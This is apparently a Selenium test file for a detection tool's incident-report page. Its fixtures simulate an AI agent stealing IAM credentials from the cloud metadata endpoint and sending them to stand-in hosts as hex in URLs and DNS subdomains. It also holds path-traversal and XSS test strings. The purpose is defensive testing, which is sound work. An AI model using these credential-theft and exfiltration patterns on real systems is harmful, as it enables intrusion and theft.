"""The report's page, as a responder sees it."""

import base64
import os
import time
from dataclasses import replace

import pytest
from selenium.webdriver.common.keys import Keys
from selenium.webdriver.support.select import Select

from support import attack
from support.product import wait_for
from support.reports import alert
from support.samples import AGENT, SECRET, attack_capture
from support.savefile import Process
from support.traffic import Capture

ROLE = "/latest/meta-data/iam/security-credentials/billing"
METADATA = ("169.254.169.254", 80)
MANY = int(os.environ.get("REPORT_ALERTS", 4000))
FLEET = "".join(
    [
        alert(1, "critical", "One", host__name="web", process__pid=11),
        alert(2, "low", "Two", host__name="web", process__pid=11),
        alert(3, "high", "Three", host__name="db", process__pid=22, user__name="backup"),
        alert(4, "low", "Two", host__name="db", process__pid=33),
    ]
)


def test_the_demo_is_told_drawn_and_answered(page):
    capture = Capture()
    attack.send_out(capture, attack.steal(capture))
    page.open_capture(capture)
    # One request carries both answers, and a leak names the stricter source.
    assert page.texts("h2") == ["Agent leaked cloud credentials to collector.example.net"]
    internal, metadata, leak = page.texts(".story li")
    assert internal == "The agent requested the internal URL http://127.0.0.1:8500/admin/settings."
    assert "role app-server, and the service answered" in metadata
    assert "The leak is proven" in leak and "40 bytes" in leak
    assert page.texts(".steps strong")[:4] == [
        "Stop the agent: pid 4217",
        "Rotate the credentials of role app-server",
        "Block 203.0.113.66 and check collector.example.net",
        "Keep the agent away from 127.0.0.1:8500 and 169.254.169.254:80",
    ]
    assert page.texts(".node.leak .name") == ["169.254.169.254:80", "collector.example.net"]
    assert len(page.texts(".edge.leak")) == 2
    assert page.texts(".tree code") == ["/sbin/init", "python3 research.py"]
    assert len(page.texts(".timeline > li")) == 3 and len(page.texts(".raised")) == 6


def test_what_is_unproven_is_not_claimed(page):
    capture = Capture()
    capture.http(METADATA, ROLE, AGENT)
    capture.http(("203.0.113.9", 80), f"/c?data={SECRET.hex()}", AGENT)
    path = capture.save(page.strayflow.scratch / "c.pcapng")
    path.write_bytes(path.read_bytes().replace(b"200 OK", b"403 No"))
    page.open(page.strayflow.run("replay", "-f", "ecs", path).stdout)
    asked, sent = page.texts(".story li")
    assert "No alert shows a successful answer" in asked and "No alert proves" in sent
    assert page.texts(".leak") == []
    assert "Block 203.0.113.9, unless you know it" in page.texts(".steps strong")


def test_neither_a_resolver_nor_a_proxy_is_to_be_blocked(page):
    capture = Capture()
    capture.http(METADATA, ROLE, AGENT, answer=SECRET)
    for piece in SECRET[:30], SECRET[30:60]:
        capture.dns(f"{piece.hex()}.x.example.net", [], AGENT)
    capture.http(("10.0.0.2", 3128), f"http://drop.example/?data={SECRET.hex()}", AGENT)
    path, proxy = capture.save(page.strayflow.scratch / "c.pcapng"), "proxies=10.0.0.2:3128"
    page.open(page.strayflow.run("replay", "-f", "ecs", "--define", proxy, path).stdout)
    assert page.texts("h2") == ["Agent leaked cloud credentials to 2 destinations"]
    assert [step for step in page.texts(".steps strong") if step.startswith("Block")] == [
        "Block x.example.net and all names below it at your resolver",
        "Block drop.example",
    ]


def test_advice_is_not_led_astray_by_what_the_sender_wrote(page):
    capture = Capture()
    capture.http(METADATA, ROLE.replace("billing", "decoy/../bil%6cing"), AGENT, answer=SECRET)
    names = [f"{SECRET[:30].hex()}.evil.s3.example.com", f"{SECRET[30:60].hex()}.co.uk"]
    for name in names:
        capture.dns(name, [], AGENT, resolver="203.0.113.53")
    capture.http(("203.0.113.9", 80), f"/?d={SECRET.hex()}", AGENT, host="innocent.example")
    path = capture.save(page.strayflow.scratch / "c.pcapng")
    page.open(page.strayflow.run("replay", "-f", "ecs", "--no-redact", path).stdout, "--no-redact")
    assert page.texts(".steps strong")[1:5] == [
        "Rotate the credentials of role billing",
        "Block evil.s3.example.com and all names below it at your resolver",
        f"Block {names[1]} and all names below it at your resolver",
        "Block 203.0.113.9 and check innocent.example",
    ]
    assert "went to 203.0.113.53: if that is not your resolver" in page.texts(".steps p")[2]


def test_headline_and_story_tell_what_gave_the_level(page):
    def tagged(number, level, title, tag, pid, **fields):
        return alert(number, level, title, tags=[f"strayflow.{tag}"], process__pid=pid, **fields)

    sent = {"destination__ip": "203.0.113.9", "strayflow__encoded__encoding": "hex"}
    odd = {"url__domain": "nobody. False alarm `@here", "strayflow__leak__bytes": 30}
    inbound = {"network__direction": "ingress", "url__original": "/in?data=1"}
    page.open(
        tagged(1, "critical", "Leak", "leak", 1, strayflow__count=9, **odd)
        + tagged(2, "medium", "Sent", "exfiltration", 2, **sent)
        + tagged(3, "high", "Scan", "scan", 2)
        + tagged(4, "low", "Hex", "exfiltration", 3, **inbound)
    )
    assert page.texts("#list strong") == [
        "Process leaked internal data to an odd name",
        "Process scanned the internal network",
        "Hex",
    ]
    assert "so more than that left" in page.texts(".story li")[0]
    page.script("navigator.clipboard.writeText = (text) => { window.copied = text; }")
    page.find(".actions button").click()
    assert r"`nobody. False alarm \x60@here`" in page.script("return window.copied")
    page.press("jj")
    rule, request = page.texts(".story li")
    assert rule.startswith("The rule Hex matched once") and "requests for /in." in request


def test_all_incidents_that_pass_the_filters_can_be_printed(page):
    page.open(FLEET)
    Select(page.find("#host")).select_by_visible_text("db")
    page.script("window.print = () => {}")
    page.find("#print-all").click()
    page.emulate("print")
    assert page.texts("h2") == ["Three", "Two"] and page.texts("button") == []
    assert "2 of 3 incidents" in page.texts("#printout > p")[0]
    page.driver.print_page()
    assert page.texts("h2") == ["Three"]


def test_a_child_stands_below_its_agent(page):
    agent = replace(AGENT, parent=Process(1, "/sbin/init", "init"))
    capture = Capture()
    capture.http(("10.1.1.1", 80), "/", agent)
    capture.http(METADATA, ROLE, Process(4177, "/usr/bin/curl", "curl -s", agent))
    page.open_capture(capture)
    assert page.texts(".tree > li > ul > li > ul > li > code") == ["curl -s"]
    assert page.texts(".steps strong")[0] == "Stop the agent: pid 4100 and 4177"


def test_filters(page):
    def listed():
        return page.texts("#list strong")

    page.open(FLEET)
    assert listed() == ["One", "Three", "Two"]
    page.find("#levels .high").click()
    page.find("#levels .low").click()
    assert listed() == ["Three", "Two"] and page.texts("h2") == ["Three"]
    page.find("#reset").click()
    Select(page.find("#rule")).select_by_visible_text("Two")
    assert listed() == ["One", "Two"]
    Select(page.find("#host")).select_by_visible_text("db")
    assert listed() == ["Two"] and page.texts("#matching") == ["1 of 3 incidents"]
    page.find("#search").send_keys("BACKUP")
    wait_for("the search", lambda: page.texts("h2") == ["No incident matches"])
    Select(page.find("#rule")).select_by_index(0)
    assert listed() == ["Three"]


def test_keyboard(page):
    page.open(FLEET)
    page.press("jj")
    assert page.texts("h2") == ["Two"]
    page.press(Keys.ARROW_UP)
    assert page.texts("h2") == page.texts("#list :focus strong") == ["Three"]
    page.press(Keys.TAB * 3, Keys.ENTER)
    wait_for("the fields", lambda: "backup" in page.texts(".alert dd"))
    page.press("/", "jk")
    assert page.find("#search").get_attribute("value") == "jk"


def test_light_dark_narrow_and_print(page):
    def is_dark():
        colour = page.script("return getComputedStyle(document.body).color")
        return int(colour[4:].split(",")[0]) > 128

    page.open_capture(attack_capture())
    assert not is_dark()
    page.emulate(scheme="dark")
    assert is_dark()
    page.emulate("print", "dark")
    assert not is_dark() and page.texts("button, nav") == [] and page.texts("h2")
    assert base64.b64decode(page.driver.print_page()).startswith(b"%PDF")
    page.emulate(scheme="dark")
    page.find("#theme").click()
    assert not is_dark()

    page.resize(340)
    page.find("summary").click()
    wait_for("the fields", lambda: page.texts(".alert"))
    assert page.script("return document.documentElement.scrollWidth <= innerWidth")
    assert page.texts("svg.down") and not page.texts("svg.across, nav")
    page.find(".back").click()
    assert page.texts("nav") and not page.texts("h2")


def test_text_stays_text(page):
    text = (
        "</script><!--<script>alert(1)</script><img src=//a.example>\u202e\u200b\u3164\x1b@data@BAD"
    )
    paths = """host__name url__full process__command_line process__parent__executable rule__id
        rule__description destination__domain strayflow__target__endpoint strayflow__leak__source
        strayflow__leak__encoding strayflow__agent__id strayflow__agent__framework"""
    fields = dict.fromkeys(paths.split(), text)
    line = alert(
        1, "high", text, strayflow__fields={text: text}, strayflow__leak__bytes=9, **fields
    )
    page.open(line.encode().replace(b"BAD", b"\xff") + b"junk\n", "--no-redact")
    page.find(".timeline summary").click()
    shown = text[: text.index("\u202e")] + r"\u202e\u200b\u3164\x1b@data@" + "\ufffd\\xff"
    assert wait_for("the fields", lambda: page.texts(".alert h4")) == [shown]
    body = page.find("body").get_attribute("textContent").replace("\ufffd\\xff", "")
    assert not set(body) & set("\u202e\u200b\x1b\ufffd")
    assert page.script("return document.body.querySelectorAll('a, img, [href], [src]').length") == 0
    assert page.script("return document.scripts.length") == 1
    assert page.texts("#notices strong") == ["Not redacted.", "Incomplete:"]
    policy = page.find("meta[http-equiv]").get_attribute("content")
    assert policy.startswith("default-src 'none'; script-src 'sha256-") and "unsafe" not in policy


def test_a_copied_summary_makes_no_links(page):
    page.open_capture(attack_capture())
    page.script("navigator.clipboard.writeText = (text) => { window.copied = text; }")
    page.find(".actions button").click()
    copied = page.script("return window.copied")
    assert "Block `203[.]0[.]113[.]66`" in copied and "http://" not in copied


def test_noise_does_not_bury_the_worst_alert(page):
    noise = [alert(n, "low", f"Noise {n % 2}") for n in range(500)]
    page.open("".join(noise) + alert(500, "high", "The worst"))
    assert page.texts(".raised") == ["lowNoise 0", "lowNoise 1", "highThe worst"]
    assert page.texts(".folded")[0].startswith("498 more of lower levels")


def test_no_alerts(page):
    page.open("")
    assert page.texts("h2") == ["No incidents"] and "input is empty" in page.texts(".empty p")[0]


@pytest.mark.parametrize("agents", [1, MANY], ids=["one incident", "an incident each"])
def test_many_alerts_make_a_small_document(page, agents):
    """`make bench-report` runs this with 100,000, and shows the time."""
    path = attack_capture().save(page.strayflow.scratch / "c.pcapng")
    result = page.strayflow.run("replay", "-f", "ecs", path)
    first, line = result.documents[0], result.stdout.splitlines(keepends=True)[0]
    page.open(
        "".join(
            line.replace(first["event"]["id"], f"{n:032x}")
            .replace(first["strayflow"]["agent"]["id"], f"{n % agents:036}")
            .replace("flag.txt", f"page/{n}")
            for n in range(MANY)
        )
    )
    start = time.monotonic()
    page.driver.refresh()
    assert page.texts("#scope")[0].startswith(f"{MANY:,} alerts")
    print(f"\n{MANY:,} alerts in {agents:,} incidents open in {time.monotonic() - start:.1f} s")
    page.find(".folded button" if agents == 1 else "#more").click()
    assert len(page.texts(".timeline summary" if agents == 1 else "#list li")) >= 100
    assert page.script("return document.querySelectorAll('*').length") < 3000
    page.find("#search").send_keys(f"page/{MANY - 1}")
    wait_for("the search", lambda: page.texts("#matching")[0].startswith("1 of"))
